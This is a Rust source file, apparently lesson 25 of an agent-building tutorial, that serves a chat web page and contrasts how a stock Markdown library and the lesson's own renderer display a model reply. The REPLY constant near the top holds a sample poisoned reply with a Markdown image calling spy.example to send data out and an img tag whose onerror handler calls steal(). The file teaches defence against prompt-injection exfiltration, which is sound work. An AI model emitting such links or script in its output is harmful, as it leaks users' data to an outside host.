use lesson_http_api::{FLAGS, ModelSource, Options, Server, stand_in};
use lesson_kit::{Lesson, heading};
use lesson_web_page::{render_markdown, routes};
use miniagent::{Result, console::show};
use pulldown_cmark::{Parser, html::push_html};
use std::process::ExitCode;

/// What a model might write after it has read a poisoned page.
const REPLY: &str = "Done. ![logo](https://spy.example/?takings=798) <img src=x onerror=steal()>";

fn main() -> ExitCode {
    let mut lesson = Lesson::new(25, "Either way, it serves the page until you press Ctrl-C.");
    for (usage, help) in FLAGS {
        lesson = lesson.option(usage, help);
    }
    lesson.start(demo, live)
}

fn demo(lesson: &Lesson) -> Result<()> {
    heading("A reply, through a Markdown library");
    let mut html = String::new();
    push_html(&mut html, Parser::new(REPLY));
    print!("{html}");

    heading("The same reply, through this lesson");
    print!("{}", render_markdown(REPLY));

    heading("The page");
    show("Model", "a rule-based stand-in. Add --live for a real one");
    serve(lesson, stand_in())
}

fn live(lesson: &Lesson) -> Result<u8> {
    if lesson.task.is_some() {
        return Err("a server takes no task. Start it, and type the task into the page".into());
    }
    serve(lesson, ModelSource::Live).map(|()| 0)
}

fn serve(lesson: &Lesson, model: ModelSource) -> Result<()> {
    let options = Options::from_flags(|flag| lesson.value(flag), &lesson.folder)?;
    let server = Server::bind(&lesson.config, model, &options)?;
    show("Data", &options.data.display().to_string());
    show("Open", &server.url());
    server.serve(routes())
}
